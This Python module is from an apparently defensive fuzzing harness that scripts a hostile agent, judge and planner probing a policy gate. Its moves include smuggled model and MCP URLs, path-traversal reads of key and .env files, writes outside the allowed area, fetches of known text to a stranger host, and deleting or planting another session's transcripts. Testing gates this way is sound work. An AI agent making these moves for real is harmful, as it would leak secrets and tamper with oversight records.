"""What a hostile agent loop, judge or planner says. `<<known>>` is the highest of the words that it has been told."""

import json

from lockgate.fuzzing.kernel.scripts import SMUGGLED, Dice, Message, Moves, Role, plain, streams

_URL = f"<<site>>/{SMUGGLED}"
_BENDS: tuple[Message, ...] = (
    {"model": SMUGGLED},
    {"tools": [{"type": "web_search_20250305", "name": SMUGGLED}]},
    {"mcp_servers": [{"type": "url", "url": _URL}]},
    {"messages": [{"role": "user", "content": [{"type": "image", "source": {"type": "url", "url": _URL}}]}]},
    {"messages": [{"role": "user", "content": [{"type": "image_url", "image_url": {"url": _URL}}]}]},
)


def body(dice: Dice) -> str:
    message = {"role": "user", "content": [{"type": "text", "text": "<<known>>"}]}
    sound = {"model": "stand-in", "max_tokens": 10, "stream": True, "messages": [message]}
    return json.dumps(dice.either((sound,), (dice.bent(sound), *(sound | bend for bend in _BENDS))))


def clearing() -> Message:
    """A request that is always refused takes with it whatever has been staged."""
    return {"kind": "ask_model", "route": "unheard-of", "data": "", "_forbidden": "a route that the policy lacks"}


def _ask(dice: Dice) -> list[Message]:
    text = body(dice)
    cut = dice.pick(0, 0, 1)
    staged = [{"kind": "stage", "data": text[:cut]}] * cut
    request = {"kind": "ask_model", "route": dice.one_of("route"), "data": text[cut:]}
    return [clearing(), *staged, request, *dice.draining()]


def _call(dice: Dice) -> Message:
    """Most are denied, which costs no worker, and gives a reason that may quote them."""
    tool, arguments = dice.pick(
        ("<<known>>", {}),
        ("read_file", {"<<known>>": "<<known>>"}),
        ("read_file", {"path": ["<<known>>"]}),
        ("read_file", {"path": dice.pick("../outside/kept", "../../key-1", "shelf/link", "shelf/.env")}),
        ("read_file", {"path": dice.pick("shelf/pasted", "<<known>>", "usual")}),
        ("read_file", {"path": dice.pick("top", f"{dice.one_of('place')}/kept") if dice.late else "usual"}),
        ("write_file", {"path": dice.pick("../outside/kept", f"{dice.one_of('place')}/out"), "content": "<<known>>"}),
        ("fetch", {"url": f"{dice.pick(dice.one_of('host'), '<<stranger>>')}/<<known>>"}),
    )
    return {"tool": tool, "arguments": arguments}


def _calls(dice: Dice) -> list[Message]:
    rising = [{"tool": "read_file", "arguments": {"path": "top"}}] * (dice.late and dice.random() < 0.5)
    return [{"kind": "call_tools", "calls": rising + [_call(dice) for _ in range(dice.pick(1, 1, 3))]}]


def _list(dice: Dice) -> list[Message]:
    fields = {"session": dice.pick(None, "<<session>>", "<<other_session>>"), "heads": dice.pick(True, False)}
    return [{"kind": "list_blobs", "of": "transcript", **fields}, *dice.draining()]


_MODEL: Moves = {"choose_route": (100, plain("choose_route")), "ask_model": (25, _ask), **streams(30)}
_AGENT: Moves = {
    **_MODEL,
    "call_tools": (7, _calls),
    "say": (60, plain("say", text=("<<known>>", "<<known>>\n", "\x1b[2J "), notice=(False, False, True))),
    "put": (8, plain("put", of=("transcript",), data=("<<known>>",))),
    "list_blobs": (8, _list),
    "get": (8, plain("get", of=("transcript",), name=("0", "missing", "<<known>>"))),
    "remove": (0, plain("remove", of=("transcript",), name=("<<stored:0>>",))),
}
_OFFENCES: tuple[Message, ...] = (
    {"kind": "remove", "of": "transcript", "name": "<<stored:0>>"},
    {"kind": "put", "of": "transcript", "session": "<<other_session>>", "data": "planted"},
    {"kind": "put", "of": "standing", "data": ""},
    {"kind": "list_blobs", "of": "note"},
)

AGENT = Role(_AGENT, ({"kind": "answered", "answer": "<<known>>"},), ((60, 0.25), (800, 0.25)), _OFFENCES)
JUDGE = Role(_MODEL, ({"kind": "judged", "yes": True},))
PLANNER = Role(_MODEL, ({"kind": "steps", "steps": []}, {"kind": "steps", "steps": [{"tool": "fetch"}]}))
